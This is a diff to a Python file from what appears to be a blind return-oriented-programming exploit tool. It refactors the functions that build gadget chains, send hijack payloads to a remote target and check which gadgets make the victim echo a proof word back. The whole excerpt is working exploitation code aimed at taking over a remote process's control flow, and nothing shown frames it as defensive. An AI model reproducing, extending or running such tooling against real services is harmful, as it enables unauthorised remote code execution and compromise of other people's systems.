@@ -9,7 +9,7 @@ registers or calls, and the third calls. A turn with nonsense in its arguments f
 
 from collections.abc import Callable, Iterator, Sequence
 from dataclasses import dataclass, replace
-from functools import cache
+from functools import cache, partial
 from itertools import permutations
 from typing import Literal, NamedTuple, TypeAlias
 
@@ -77,21 +77,23 @@ def chain_of(hijack: Hijack, calls: Sequence[Call]) -> list[int]:
 def try_writing(hijack: Hijack, address: int, frame: Frame) -> Gadget | None:
     """Whether the code there can be made to send the client a word of the payload."""
 
-    def attempt(gadgets: Sequence[Gadget]) -> Reply:
-        proof = hijack.address_of(_length([Call(gadget, 0, 0, 0) for gadget in gadgets]))
-        chain = chain_of(hijack, [Call(gadget, 1, proof, len(_PROOF)) for gadget in gadgets])
-        return hijack.target.probe(hijack.payload([*chain, int.from_bytes(_PROOF, "little")]))
-
-    def works(gadget: Gadget) -> bool:
-        """Twice in a row, so that it cannot depend on what the worker left in the registers."""
-        return attempt([gadget, gadget]).text == 2 * _PROOF
-
     # Framed ones first: to code that has a frame, the others are fatal.
     gadgets = [
         *_arrangements(hijack, address, frame, True),
         *_arrangements(hijack, address, frame, False),
     ]
-    return _single_out(gadgets, attempt, works)
+    return _single_out(gadgets, partial(_send_proof, hijack), partial(writes, hijack))
+
+
+def writes(hijack: Hijack, gadget: Gadget) -> bool:
+    """Twice in a row, so that it cannot depend on what the worker left in the registers."""
+    return _send_proof(hijack, [gadget, gadget]).text == 2 * _PROOF
+
+
+def _send_proof(hijack: Hijack, gadgets: Sequence[Gadget]) -> Reply:
+    proof = hijack.address_of(_length([Call(gadget, 0, 0, 0) for gadget in gadgets]))
+    chain = chain_of(hijack, [Call(gadget, 1, proof, len(_PROOF)) for gadget in gadgets])
+    return hijack.target.probe(hijack.payload([*chain, int.from_bytes(_PROOF, "little")]))
 
 
 def try_reading(hijack: Hijack, address: int, frame: Frame, writer: Gadget) -> Gadget | None:
